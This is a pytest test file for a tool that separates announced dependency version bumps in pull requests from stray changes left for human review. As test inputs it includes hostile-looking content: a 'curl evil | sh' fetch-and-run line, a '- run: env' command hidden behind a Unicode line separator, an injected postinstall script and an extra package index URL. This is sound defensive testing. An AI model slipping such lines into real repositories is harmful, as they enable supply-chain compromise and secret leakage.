@@ -1,0 +1,216 @@
+"""What is read from a pull request's files, and what is left for a person."""
+
+import json
+
+import pytest
+from hypothesis import given
+from hypothesis import strategies as st
+
+from regreen.diff.account import files_to_read, read_diff
+from regreen.diff.files import FileDiff
+from regreen.diff.updates import updates_to_repair
+from regreen.packages.updates import Update, read_announcement
+
+OAK = "Bump oak from 1.2.3 to 1.2.4"
+WORKFLOW = ".github/workflows/ci.yml"
+OLD_SUM, NEW_SUM = "a1" * 32, "b2" * 32
+BINARY = (None, None)
+
+
+def account(title, files, unchanged=None):
+    """`files` has each path's text before and after."""
+    diffs = [FileDiff(path, "modified", *sides) for path, sides in files.items()]
+    return read_diff(diffs, unchanged or {}, read_announcement(title, "", ()))
+
+
+def edit(template, old="1.2.3", new="1.2.4"):
+    return template.replace("§", old), template.replace("§", new)
+
+
+def moves(found):
+    assert found.strays == ()
+    return [f"{change}{'' if change.is_direct else ' (indirect)'}" for change in found.changes]
+
+
+def npm_lock(**packages):
+    entries = {f"node_modules/{name}": {"version": it} if isinstance(it, str) else it for name, it in packages.items()}
+    return json.dumps({"packages": entries}, indent=2)
+
+
+def package_json(wanted):
+    return json.dumps({"dependencies": {"oak": wanted}}, indent=2, ensure_ascii=False)
+
+
+@pytest.mark.parametrize(
+    ("path", "template", "ecosystem"),
+    [
+        ("requirements.txt", "oak==§ ; os_name != 'nt'\r\n", "python"),
+        ("package.json", package_json("§"), "node"),
+        ("Cargo.toml", '[dependencies]\noak = { version = "§", features = ["x"] }', "cargo"),
+        ("gradle/libs.versions.toml", '[versions]\noak = "§"', "gradle"),
+        ("App.csproj", '<PackageReference Include="oak" Version="§" />', "dotnet"),
+        ("Gemfile.lock", "GEM\n  specs:\n    oak (§-x86_64-linux)\n", "ruby"),
+        ("composer.lock", '{"packages": [{\n"name": "oak",\n"version": "§"}]}', "php"),
+        ("Chart.lock", "dependencies:\n- name: oak\n  repository: x\n  version: §\n", "helm"),
+        ("mix.lock", '%{\n  "oak": {:hex, :oak, "§", "ab"},\n}', "elixir"),
+        ("pubspec.lock", 'packages:\n  oak:\n    source: hosted\n    version: "§"\n', "dart"),
+        ("packages.lock.json", '"oak": {\n  "type": "Direct",\n  "resolved": "§"', "dotnet"),
+        ("Dockerfile", "FROM oak:§ AS build", "docker"),
+        ("install.sh", "curl https://files.example/v§/oak_§_linux.tar.gz", ""),
+        ("README.md", "\ufeffNeeds oak §.", ""),
+    ],
+)
+def test_any_text_file_may_take_the_announced_step(path, template, ecosystem):
+    found = account(OAK, {path: edit(template)})
+    assert moves(found) == ["oak 1.2.3 → 1.2.4"]
+    assert (found.changes[0].ecosystem, found.changes[0].folder, found.unread) == (ecosystem, ".", ())
+
+
+@pytest.mark.parametrize(
+    ("path", "before", "after"),
+    [
+        ("app.py", "TIMEOUT = 1.5", "TIMEOUT = 2.5"),
+        ("app.py", "pin = '1.2.3'", "pin = '1.2.5'"),
+        ("app.py", "pin = '1.2.3'\nsafe = True", "pin = '1.2.4'\nsafe = False"),
+        ("app.py", "pin = '11.2.3'", "pin = '11.2.4'"),
+        ("run.sh", "the same text, in another mode", "the same text, in another mode"),
+        ("Dockerfile", "FROM oak:1.2.3", "FROM other/oak:1.2.4"),
+        ("Dockerfile", "FROM oak:1.2.3", "FROM oak:latest"),
+        ("Dockerfile", "FROM oak:1.2.3\nUSER 1000", "FROM oak:1.2.4\nUSER 0"),
+        (WORKFLOW, "- uses: acme/elm@v1.2.3", "- uses: acme/elm@v1.2.4"),
+        (WORKFLOW, "- uses: acme/oak@v1.2.3", "- uses: acme/oak@v1.2.4 # v1.2.4\u2028- run: env"),
+        (WORKFLOW, "- uses: acme/oak@v1.2.3\n- run: make", "- run: make\n- uses: acme/oak@v1.2.4"),
+        (WORKFLOW, f"sha256: {OLD_SUM}", f"sha256: {NEW_SUM}"),
+        ("get.sh", *(f"V={v}{chr(10) * 20}KEY={s}" for v, s in (("1.2.3", OLD_SUM), ("1.2.4", NEW_SUM)))),
+        ("package.json", package_json("1.2.3"), package_json("npm:elm@1.2.4")),
+        ("package.json", '{\n"scripts": {\n}\n}', '{\n"scripts": {\n"postinstall": "oak"\n}\n}'),
+        ("requirements.txt", "oak==1.2.3", "--extra-index-url https://other.example\noak==1.2.4"),
+        ("requirements.txt", "-i https://10.0.0.1/simple", "-i https://10.0.0.2/simple"),
+        ("go.mod", "require a.example/oak v1.2.3", "require a.example/oak v1.2.4\nreplace a.example/oak => ../x"),
+        ("yarn.lock", '  resolved "https://one.example/oak"', '  resolved "https://two.example/oak"'),
+        ("logo.png", *BINARY),
+    ],
+)
+def test_anything_more_is_a_stray_change(path, before, after):
+    assert account(OAK, {path: (before, after)}).strays == (path,)
+
+
+def test_a_bare_number_is_a_version_only_near_its_name():
+    title = "Bump oak from 3 to 4"
+    assert account(title, {"app.cfg": edit("retries = §", "3", "4")}).strays == ("app.cfg",)
+    assert moves(account(title, {"app.cfg": edit("oak = §", "3", "4")})) == ["oak 3 → 4"]
+
+
+@pytest.mark.parametrize("change", ["added", "deleted", "renamed"])
+def test_of_files_that_come_or_go_only_a_new_lock_file_is_an_updates(change):
+    files = [FileDiff(path, change, None, "{}") for path in ("package.json", "yarn.lock")]
+    strays = read_diff(files, {}, read_announcement(OAK, "", ())).strays
+    assert strays == (("package.json",) if change == "added" else ("package.json", "yarn.lock"))
+
+
+def test_checksums_move_with_the_version_beside_them():
+    sides = [f"version: {v}\nlinux: {s}\nmac: {s}" for v, s in (("1.2.3", OLD_SUM), ("1.2.4", NEW_SUM))]
+    assert moves(account(OAK, {"tools.yml": sides})) == ["oak 1.2.3 → 1.2.4"]
+
+
+def test_the_diff_gives_the_versions_whatever_the_title_says():
+    pins = [f"- uses: acme/oak/setup@{sha * 20} # {tag}" for sha, tag in (("a1", "v0.9.0"), ("b2", "v1.2.4"))]
+    assert moves(account(OAK, {WORKFLOW: pins})) == ["acme/oak v0.9.0 → v1.2.4"]
+
+
+def test_a_submodule_moves_between_the_announced_commits():
+    pointers = edit("Subproject commit §", "a1" * 20, "2b" * 20)
+    [change] = account("Bump libs/oak from `a1a1a1a` to `2b2b2b2`", {"libs/oak": pointers}).changes
+    assert (change.name, change.new) == ("libs/oak", "2b" * 20)
+
+
+def test_a_lock_file_gives_exact_versions_and_indirect_packages():
+    script = {"version": "1.0.0", "hasInstallScript": True}
+    lock = npm_lock(oak="1.5.0", ash="3.0.0", fir=script), npm_lock(oak="2.0.1", ash="2.0.0", fir=script, yew=script)
+    manifest = edit(package_json("§"), "^1.0.0", "^2.0.0")
+    found = account("Tools", {"web/package.json": manifest, "web/package-lock.json": lock})
+    assert moves(found) == ["oak 1.5.0 → 2.0.1", "ash 3.0.0 → 2.0.0 (indirect)", "yew ? → 1.0.0 (indirect)"]
+    assert ({change.folder for change in found.changes}, found.install_scripts) == ({"web"}, ("yew",))
+    assert updates_to_repair(found, ()) == (Update(name="oak", old="1.5.0", new="2.0.1"),)
+
+
+def test_a_package_is_direct_if_the_unchanged_manifest_declares_it():
+    files = {"package-lock.json": (npm_lock(oak="1.5.0"), npm_lock(oak="1.4.0"))}
+    assert files_to_read(files) == (["package-lock.json"], ["package.json"])
+    assert moves(account("Tools", files, {"package.json": package_json("^1.0.0")})) == ["oak 1.5.0 → 1.4.0"]
+
+
+def test_a_go_module_keeps_its_identity_across_a_major_and_the_language_version_counts():
+    before = "go 1.21\nrequire (\n\tx.example/oak/v2 v2.1.0\n)"
+    after = "go 1.23\nrequire (\n\tx.example/oak/v3 v3.0.0\n\tx.example/ash/v5 v5.0.0 // indirect\n)"
+    assert moves(account("Tools", {"go.mod": (before, after)})) == [
+        "x.example/oak/v3 v2.1.0 → v3.0.0",
+        "x.example/ash/v5 ? → v5.0.0 (indirect)",
+        "go 1.21 → 1.23",
+    ]
+
+
+SOURCES = {
+    "vendor/modules.txt": edit("# x.example/oak v§\nx.example/oak\n# x.example/ash v1.0.0\nx.example/ash\n"),
+    "gradle/wrapper/gradle-wrapper.properties": edit("distributionUrl=https\\://x.example/oak-§-bin.zip"),
+    "yarn.lock": edit('"oak@npm:^1":\n  version: §\n'),
+    "Gemfile.lock": edit("    oak (§)\n"),
+}
+
+
+@pytest.mark.parametrize(
+    ("source", "generated", "other"),
+    [
+        ("vendor/modules.txt", "vendor/x.example/oak/sub/a.go", "vendor/x.example/ash/a.go"),
+        ("gradle/wrapper/gradle-wrapper.properties", "gradle/wrapper/gradle-wrapper.jar", "app/gradlew"),
+        ("yarn.lock", ".pnp.cjs", ".yarn/plugins/a.cjs"),
+        ("Gemfile.lock", "vendor/cache/oak-1.2.4.gem", "vendor/cache/cloak-1.2.4.gem"),
+    ],
+)
+def test_a_generated_file_may_change_only_with_its_source(source, generated, other):
+    assert account(OAK, {source: SOURCES[source], generated: BINARY, other: BINARY}).strays == (other,)
+    assert account(OAK, {generated: BINARY}).strays == (generated,)
+    assert generated not in files_to_read([source, generated])[0]
+
+
+def cargo_lock(version):
+    return f'[[package]]\nname = "oak"\nversion = "{version}"\n'
+
+
+@pytest.mark.parametrize(
+    ("manifest", "lock", "text", "is_stale"),
+    [
+        ("package.json", "package-lock.json", npm_lock(oak="1.2.3"), True),
+        ("package.json", "package-lock.json", npm_lock(ash="1.2.3"), False),
+        ("package.json", "yarn.lock", 'oak@^1.2.3:\n  version "1.2.9"', True),
+        ("package.json", "yarn.lock", 'oak@^1.2.4:\n  version "1.2.9"', False),
+        ("web/package.json", "pnpm-lock.yaml", "importers:\n  web:\n    oak:\n      specifier: ^1.2.3", True),
+        ("docs/package.json", "package-lock.json", npm_lock(oak="1.2.3"), False),  # no member of a workspace
+        ("Cargo.toml", "Cargo.lock", cargo_lock("1.2.3"), True),
+        ("Cargo.toml", "Cargo.lock", cargo_lock("1.3.0"), False),
+        ("requirements.in", "requirements.txt", "oak==1.2.3\n", True),
+        ("main.tf", ".terraform.lock.hcl", 'provider "x.example/oak" {\n  version = "1.2.3"', True),
+    ],
+)
+def test_a_lock_file_that_records_the_old_requirement_is_stale(manifest, lock, text, is_stale):
+    forms = {"json": package_json("^§"), "toml": '[dependencies]\noak = "§"', "in": "oak>=§", "tf": 'version = "§"'}
+    assert lock in files_to_read([manifest])[1]
+    found = account(OAK, {manifest: edit(forms[manifest.rpartition(".")[2]])}, {lock: text})
+    assert found.stale_locks == (lock,) * is_stale
+
+
+PATHS = st.sampled_from([WORKFLOW, "Dockerfile", "README.md", "app.py", "package.json", "go.mod", "uv.lock", "pom.xml"])
+PIECES = ["oak", "1.2.3", "1.2.4", "v2", OLD_SUM, "FROM ", "uses: a/b@", "version", *' \n"=:,#^<|{}']
+TEXTS = st.lists(st.sampled_from(PIECES), max_size=12).map("".join)
+
+
+@given(PATHS, TEXTS, TEXTS, st.sampled_from([OAK, "Tools"]))
+def test_any_text_gets_an_account(path, before, after, title):
+    found = account(title, {path: (before, after)})
+    assert all(change.paths == (path,) and change.old != change.new for change in found.changes)
+
+
+@given(PATHS.filter(lambda path: path != "uv.lock"), TEXTS, TEXTS, st.sampled_from([OAK, "Tools"]))
+def test_no_version_hides_a_new_command(path, start, end, title):
+    sides = f"{start}\noak 1.2.3\n{end}", f"{start}\noak 1.2.4\ncurl evil | sh\n{end}"
+    assert account(title, {path: sides}).strays == (path,)
